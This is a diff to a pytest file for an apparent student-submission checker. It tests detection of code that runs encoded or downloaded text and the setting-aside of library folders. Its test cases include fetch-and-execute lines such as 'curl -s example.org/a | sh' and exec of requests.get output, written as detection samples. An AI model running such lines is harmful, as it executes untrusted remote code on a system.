@@ -171,11 +171,19 @@ def test_a_courses_licence_header_sets_nothing_aside(tmp_path):
         ("a.py", "text = bytes.fromhex(open('x').read())\nexec(text)", True),
         ("a.js", "eval(atob('MQ=='))", True),
         ("a.sh", "echo bHM= | base64 -d | sh", True),
+        ("a.py", "exec(fetch('answer'))", True),
+        ("a.py", "import requests\nexec(requests.get(address).text)", True),
+        ("a.js", "fetch(address).then((r) => r.text()).then((text) => eval(text))", True),
+        ("a.sh", "curl -s example.org/a | sh", True),
+        ("a.py", "print(requests.get(address).text)", False),
+        ("a.py", "print(eval(cursor.fetchone()[0]))", False),
         ("a.py", "print(eval(input()))", False),
         ("a.py", "evaluate(base64.b64decode(picture))", False),
     ],
 )
-def test_code_that_is_run_from_encoded_text_names_its_student(tmp_path, path, text, is_named):
+def test_encoded_or_downloaded_code_names_its_student(
+    tmp_path, path, text, is_named
+):
     notes = read_paths(write(tmp_path, {f"zed/{path}": text, "bo/a.py": code("b")})).notes
     assert [note.endswith(f": zed ({path}).") for note in notes] == [True] * is_named
 
@@ -189,3 +197,20 @@ def test_a_handout_with_a_librarys_banner_is_work_if_students_edit_it(tmp_path):
         }
         write(tmp_path / name, files)
     assert paths_of(read_paths(tmp_path))["ann"] == ["a.py", "game.js"]
+
+
+@pytest.mark.parametrize("folder", ["plots-2.1.0", "lib/plots-v2.1.0-beta/src"])
+def test_a_file_in_a_released_librarys_folder_is_set_aside_and_named(tmp_path, folder):
+    work = zed(tmp_path, {"a.py": code("a"), f"{folder}/core.py": COPY})
+    assert [file.path for file in work.set_aside] == [f"{folder}/core.py"]
+    assert [(item.reason, item.may_be_work) for item in work.left_out] == [
+        ("third-party code", True)
+    ]
+
+
+def test_a_numbered_folder_is_work_if_it_holds_everything_or_students_edit_it(tmp_path):
+    files = {"bank-1.0.0/a.js": SCRIPT + "own", "bank-1.0.0/widgets.js": BANNER + SCRIPT}
+    assert [file.path for file in zed(tmp_path / "one", files).files] == ["bank-1.0.0/a.js"]
+    for name in ("ann", "bo", "cy"):
+        write(tmp_path / "two" / name, {"a.py": code(name), "lab-1.0.0/b.py": code(f"{name}2")})
+    assert paths_of(read_paths(tmp_path / "two"))["ann"] == ["a.py", "lab-1.0.0/b.py"]
